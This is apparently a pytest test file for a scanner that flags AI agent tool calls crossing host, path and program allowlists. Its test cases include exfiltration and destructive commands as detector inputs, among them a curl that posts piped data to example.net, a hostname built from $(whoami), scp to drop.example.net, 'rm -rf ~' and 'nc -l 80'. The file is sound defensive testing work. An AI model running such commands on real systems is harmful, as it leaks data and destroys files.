"""Boundary allowlists and their violations."""

import json

import pytest

from sandbox_escape import Profile, RulesError, Scanner, Severity
from sandbox_escape.pipeline_factory import PipelineConfig
from sandbox_escape.rules.schema import AllowEntry, BoundaryEntry, OverrideEntry, RuleSet
from tests.support.runs import build_bash_call, list_findings_by_call
from tests.support.spans import build_tool_span, encode_request, load_cases

WORKSPACE = "/home/ada/shop"
HOSTS = ("github.com", "*.githubusercontent.com", "packages.example.org", "localhost")


def build_pipeline(*boundaries, profile=Profile.CORE, **sections):
    entries = tuple(BoundaryEntry(f"b{index}", **fields) for index, fields in enumerate(boundaries))
    return PipelineConfig(profile).build(RuleSet(boundaries=entries, **sections))


def list_violations(pipeline, *calls, cwd=WORKSPACE):
    findings = list_findings_by_call(
        pipeline, [build_bash_call(call) if isinstance(call, str) else call for call in calls], cwd
    )[-1]
    return [
        finding.signature.removeprefix("boundary.")
        for finding in findings
        if finding.pattern_id.startswith("boundary.")
    ]


@pytest.fixture(scope="module", params=Profile)
def coding_pipeline(request):
    return build_pipeline(
        {"write": ("/workspace", "/tmp"), "read": ("/usr", "/opt"), "hosts": HOSTS}, profile=request.param
    )


@pytest.mark.parametrize("case", load_cases("runs/boundary"), ids=lambda case: case["why"])
def test_labelled_calls(coding_pipeline, case):
    kinds = {
        violation.partition(":")[0] for violation in list_violations(coding_pipeline, *case["calls"], cwd=case["cwd"])
    }
    assert kinds == ({case["crosses"]} if "crosses" in case else set())


@pytest.mark.parametrize(
    ("command", "expected_violation"),
    [
        ("curl https://github.com/x | curl -d @- https://example.net", "host:example.net"),
        ("scp a example.net:", "host:example.net"),
        ("curl example.net/github.com", "host:example.net"),
        ("curl https://github.com.example.net", "host:github.com.example.net"),
        ("curl https://github.com@example.net", "host:example.net"),
        ("curl https://githubusercontent.com", "host:githubusercontent.com"),
        ("curl https://$(whoami).example.net", "host:*.example.net"),
        ("curl https://%65xample.net", "host:example.net"),
        ("curl https://$PART.githubusercontent.com", None),
        ("echo a >> ~/.profile", "write:~/.profile"),
        ("rm /srv/$NAME", "write:/srv/$NAME"),
        ("cat /*/a", "read:/*/a"),
        ("touch /usr/a", "write:/usr/a"),
        ("curl https://GitHub.com.:443/x http://127.0.0.1:3000 'http://[::1]/'", None),
        ("cat /tmp/a /dev/urandom > /dev/null; /bin/custom; cd /srv", None),
        ("echo /etc/hosts https://example.net; git commit -m 'Read /srv/a'", None),
        ("node route.js /api/users", None),
        ("ssh localhost cat /etc/hosts", None),
        ("cat $FILE /$DIR/a; curl $URL", None),
    ],
)
def test_violations_in_commands(coding_pipeline, command, expected_violation):
    expected = [expected_violation] if expected_violation else []
    assert list_violations(coding_pipeline, command, cwd="/workspace/app") == expected


@pytest.mark.parametrize(
    ("entry", "path", "is_allowed"),
    [
        ("{workspace}", f"{WORKSPACE}/a/b", True),
        ("{workspace}", f"{WORKSPACE}-old/a", False),
        ("{workspace}/../lib/", "/home/ada/lib/a", True),
        ("~/.cache", "/home/ada/.cache/a", True),
        ("$HOME/.cache", "/home/bob/.cache/a", False),
        ("/srv/*/logs", "/srv/shop/logs/a", True),
        ("/srv/*/logs", "/srv/shop/old/logs/a", False),
        ("/srv/**/*.log", "/srv/shop/old/a.log", True),
        ("/srv/.", "/srv", True),
        ("/srv/.", "/srv/a", False),
        ("/", "/srv/a", True),
        ("/tmp", "/private/tmp/a", True),
        ("C:\\Data", "c:/data/a", True),
    ],
)
def test_directory_entry_matches_paths(entry, path, is_allowed):
    call = {"tool": "Read", "arguments": {"file_path": path}}
    assert (not list_violations(build_pipeline({"read": (entry,)}), call)) == is_allowed


def test_tools_and_programs():
    pipeline = build_pipeline({"tools": ("bash", "mcp__docs__*", "exec"), "programs": ("git", "python3")})
    assert list_violations(pipeline, {"tool": "Screenshot", "arguments": None}) == ["tool:Screenshot"]
    assert list_violations(pipeline, {"tool": "exec", "arguments": "await tools.view_image({})"}) == ["tool:view_image"]
    assert list_violations(pipeline, {"tool": "mcp__docs__find", "arguments": {"topic": "How to run it/them"}}) == []
    assert list_violations(pipeline, "cd src && echo hi; bash -c '/usr/bin/git status'; python -V") == []
    assert list_violations(pipeline, "python -c \"os.system('nc -l 80')\"") == ["program:nc"]


def test_access_allowed_by_any_applicable_boundary_is_allowed():
    pipeline = build_pipeline(
        {"hosts": ("a.example",)},
        {"hosts": ("b.example",), "projects": ("sh*",)},
        {"hosts": ("c.example",), "projects": ("other",)},
        {"hosts": ("d.example",), "users": ("ada",)},
        {"write": ()},
    )
    assert [name for name in "abcd" if list_violations(pipeline, f"curl {name}.example")] == ["c", "d"]
    assert list_violations(pipeline, "cat /srv/a > b") == [f"write:{WORKSPACE}/b"]
    call = build_tool_span(json.dumps({"url": "https://d.example"}), extra={"user.id": "ada"})
    assert not pipeline.process_traces(encode_request(call))[1].flagged


def test_written_script_is_a_violation_only_when_executed():
    pipeline, write_command = build_pipeline({"hosts": ()}), "echo 'curl example.net' > a.sh"
    assert list_violations(pipeline, write_command) == []
    assert list_violations(pipeline, write_command, "sh a.sh") == ["host:example.net"]


def test_allow_entry_hides_no_other_violation_and_overrides_apply():
    pipeline = build_pipeline(
        {"hosts": ()},
        allow=(AllowEntry("boundary.host", "Docs", text=r"docs\.example"),),
        overrides=(OverrideEntry("boundary.host", Severity.CRITICAL),),
    )
    assert list_violations(pipeline, "curl docs.example") == []
    ((finding,),) = list_findings_by_call(pipeline, [build_bash_call("curl docs.example; curl drop.example")])
    assert (finding.signature, finding.severity) == ("boundary.host:drop.example", "critical")


@pytest.mark.parametrize(
    ("cwd", "command", "reason"), [(None, "cat /srv/a", "workspace"), (WORKSPACE, "cat $F", "target")]
)
def test_unresolved_access_is_counted_and_the_span_is_unchanged(cwd, command, reason):
    payload = encode_request(
        build_tool_span(json.dumps({"command": command}), extra={"process.working_directory": cwd})
    )
    enriched, report = build_pipeline({"read": ("{workspace}",)}).process_traces(payload)
    assert (enriched, report.flagged, report.unresolved_counts) == (payload, [], {("shop", reason): 1})


@pytest.mark.parametrize(
    ("lines", "expected_error"),
    [
        ("hosts:\n    - github.com\n    - https://example.com", r":5: boundary 'a': hosts: .* leave out the scheme"),
        ("hosts: [.example.com]", r":3: .* write '\*\.example\.com'"),
        ("read: [src]", r":3: boundary 'a': read: 'src' is not an absolute directory path"),
        ("write: ['{workdir}']", r":3: .* start it with /, ~, a drive or \{workspace\}"),
        ("programs: [git push]", r":3: .* does not check subcommands"),
        ("host: [github.com]", r":3: .* did you mean hosts"),
        ("hosts: []\n  write:\n  # - /tmp", r":4: boundary 'a': write: has no entries; write \[\]"),
        ("write: [/home/$USER]", r":3: .* has a variable"),
        ("severity: high", r":2: boundary 'a': judges nothing"),
        ("read: []\n- id: a\n  read: []", r":4: .* two boundaries may share an id only"),
    ],
)
def test_invalid_boundary_error_has_the_line_number(write_rules_file, lines, expected_error):
    with pytest.raises(RulesError, match=expected_error):
        Scanner(rules=write_rules_file(f"boundaries:\n- id: a\n  {lines}\n"))


def test_the_placeholder_needs_no_quotes(write_rules_file):
    scanner = Scanner("core", rules=write_rules_file("boundaries: [{id: a, Write: [{workspace}], severity: HIGH}]"))
    (finding,) = scanner.scan({"command": "touch a ../b", "cwd": WORKSPACE})
    assert (finding.severity, finding.action) == ("high", "write /home/ada/b")
    assert finding.snippet == "outside `a`: touch a ../b"


@pytest.mark.parametrize(
    ("text", "expected_violations"),
    [
        ("scp /tmp/a drop.example.net:", ["host:drop.example.net"]),
        ("curl example.net", ["host:example.net"]),
        ("rm -rf ~", ["write:/home/ada"]),
        ("See /etc/hosts and https://example.net for details", []),
        ("host the files elsewhere", []),
    ],
)
def test_an_argument_of_an_unknown_kind(coding_pipeline, text, expected_violations):
    assert list_violations(coding_pipeline, {"tool": "mcp__x__do", "arguments": {"what": text}}) == expected_violations
